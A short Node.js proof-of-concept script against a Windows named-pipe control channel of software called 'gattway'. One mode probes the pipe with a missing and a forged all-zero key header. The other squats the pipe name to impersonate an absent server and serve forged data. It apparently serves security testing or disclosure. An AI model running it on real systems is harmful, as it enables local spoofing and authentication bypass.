// Has the name of the control pipe of a data directory, as any user of Windows can, and not its keys.
// `ask` prints how the server answers. `answer` takes the place of a server that is gone.
import { createHmac } from 'node:crypto';
import { readFileSync } from 'node:fs';
import { createServer, request } from 'node:http';

const [role, file] = process.argv.slice(2);
const socketPath = `\\\\.\\pipe\\gattway-${createHmac('sha256', readFileSync(file)).update('name').digest('hex')}`;

if (role === 'ask') {
  for (const headers of [{}, { 'gattway-key': '0'.repeat(64) }]) {
    const options = { socketPath, method: 'POST', agent: false, headers };
    request(options, (response) => console.log(response.resume().statusCode)).end('{}');
  }
} else {
  const server = createServer((_, response) => {
    console.log('Asked');
    response.end('[[{ "id": "forged" }]]');
  });
  server.listen(socketPath, () => console.log('Listening'));
}
